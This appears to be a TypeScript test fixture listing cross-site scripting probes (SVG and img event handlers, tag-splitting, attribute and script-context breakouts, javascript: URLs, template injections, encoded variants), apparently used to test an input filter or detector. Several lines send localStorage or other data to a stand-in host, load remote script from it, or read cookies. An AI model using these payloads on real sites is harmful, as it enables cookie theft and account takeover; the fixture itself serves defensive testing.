import { cases } from '../../support/rules.ts';

/** Cross-site scripting as scanners send it: whole, in pieces and disguised. */
export const SCRIPT_PROBES = cases`
  <svg onload=alert(1)
  <svg/onload=a()>
  <svg><script>alert&lpar;1&rpar;</script>
  <svg><script href=data:,a() />
  <svg><set attributeName=onload to=a()>
  <svg><use href="data:image/svg+xml,<svg id='x'/>#x"/>
  <svg><a xlink:href=javascript:a()><text>x
  <svg><foreignObject><body xmlns="http://www.w3.org/1999/xhtml">
  <math href=javascript:a()>x
  <math><mtext><table><mglyph><style><!--</style><img title="--&gt;&lt;img src=1 onerror=a()&gt;">
  <img src=x onerror=a>
  <img/src/onerror=a()>
  <img src=´javascript:a()´>
  <img """><script>a()</script>">
  <img src=" &#14; javascript:a()">
  <img src='//evil.example/?
  <img src=x:x>
  <image src onerror=a()>
  <video><source onerror=a()>
  <input autofocus onfocusin=a()>
  <x contenteditable onbeforeinput=a>
  <x onsecuritypolicyviolation=a>
  <x onslotchange=a>
  <x ongotpointercapture=a>
  <x onrowexit=a>
  <x onmove=a>
  <marquee onstart=a()>
  <xss id=x tabindex=1 onfocus=a()></xss>
  <<script>a()//<</script>
  <scr<script>ipt>a()</scr</script>ipt>
  <script/src=//e.example>
  <script x>a(1)<%0d/script>
  < script >a()< /script >
  </script>
  </script><b>
  </textarea><h1>x
  </title>x
  "><h1>x</h1>
  '"><xss>
  "><u>x
  '';!--"<XSS>=&{()}
  '"<>
  "'><
  --><b>x
  ]]><b>x
  <plaintext>
  <xmp>
  <iframe/onload=a()>
  <iframe src=//evil.example>
  <embed src=//evil.example/a.swf>
  <object><param name=url value=//evil.example>
  <param name=movie value=//evil.example/a.swf>
  <form><button formaction=//evil.example>x
  <base target="
  <link rel=import href=//evil.example>
  <meta http-equiv=Content-Security-Policy content=x>
  <table background=javascript:a()>
  <br size="&{a()}">
  <style>*{x:expression(a())}</style>
  <style>input[value^=a]{background:url(//evil.example/a)}</style>
  <style onload=a()>
  <div style="behavior:url(a.htc)">
  <div style="binding:url(//evil.example)">
  <?import namespace=t implementation=#default#time2>
  <xml id=a src=a.xml>
  <x xmlns="http://www.w3.org/1999/xhtml">
  <x:a xmlns:x="http://www.w3.org/1999/xhtml">
  <!--[if IE]><script>a()</script><![endif]-->
  <!--><svg onload=a()>
  <![CDATA[<]]>script<![CDATA[>]]>alert(1)
  <div ng-app ng-focus=$event.view.a(1)>
  <div v-html="a.constructor('b')()">
  <div x-init="alert(1)">
  <img src=x hx-on:error=alert(1)>
  <div data-bind="html:alert(1)">
  <x @click=alert(1)>
  " onmouseover=a x="
  " onfocus=a autofocus="
  ' autofocus onfocus='a
  "onpointerenter=a()//
  "/onclick="a()
  ´ onload=a()
  onmouseover=a()
  onerror=location=name
  onload="run()"
  x onclick = run(1)
  " style="position:fixed;inset:0" x="
  " style=animation-name:a onanimationstart=a()
  " accesskey=x onclick=a
  " type=image src=x
  " href=//evil.example x="
  " src=//evil.example "
  " srcdoc="x
  ';a(1);'
  ";a(1)//
  '-a(1)-'
  '+a(1)+'
  \';alert(1)//
  ');alert(1);('
  "}]};alert(1);//
  1;alert(1)
  */alert(1)/*
  ´-alert(1)-´
  §{alert(1)}
  ';throw 1//
  ";location='//evil.example'//
  ';new Image().src='//evil.example/'+a//
  '-top.a(1)-'
  'in alert(1)in'
  alert´1´
  alert (1)
  alert(x)
  a=alert,a(1)
  (alert)(1)
  (0,eval)(name)
  confirm()
  prompt.call(0,1)
  al\u0065rt(1)
  top.alert(1)
  window[a](1)
  this[a+b](1)
  self[/x/.source](1)
  throw onerror=eval,'=a()'
  onerror=a;throw 1
  import('//evil.example/a.js')
  $.getScript('//evil.example')
  fetch('//evil.example?'+localStorage.a)
  navigator.sendBeacon('//evil.example',a)
  location=name
  location.assign('javascript:a()')
  window.open('//evil.example')
  setTimeout(name)
  Function´a()´´´
  new Function(name)()
  []['fill']['constructor']('a()')()
  with(document)write(cookie)
  document['cookie']
  document?.cookie
  valueOf=alert,window+1
  String.fromCharCode(88,83,83)
  +!![]+!![]
  javascript:a()
  javascript://%0aa()
  javascript://example.com/%0dalert(1)
  javascript: a(1)
  javascript:/*--></title></style>*/a()
  javascript&colon;a()
  j&#97;vascript:a()
  vbscript:msgbox 1
  data:,alert(1)
  data:text/html,x
  [a](javascript:a)
  ![a](x"onerror="a())
  [url=javascript:a()]x[/url]
  [img]javascript:a()[/img]
  url(javascript:a())
  expression(a())
  @import url(//evil.example)
  {{$on.constructor('a()')()}}
  {{_c.constructor´a()´()}}
  %253Csvg%2520onload%253Da()%253E
  %u003csvg onload=a()%u003e
  \74svg onload=a()\76
  &#60svg onload=a()&#62
  &amp;lt;script&amp;gt;alert(1)
  ‹script›alert(1)‹/script›
  PHNjcmlwdD5hbGVydCgxKTwvc2NyaXB0Pg==
  PHN2ZyBvbmxvYWQ9YSgpPg==
`;
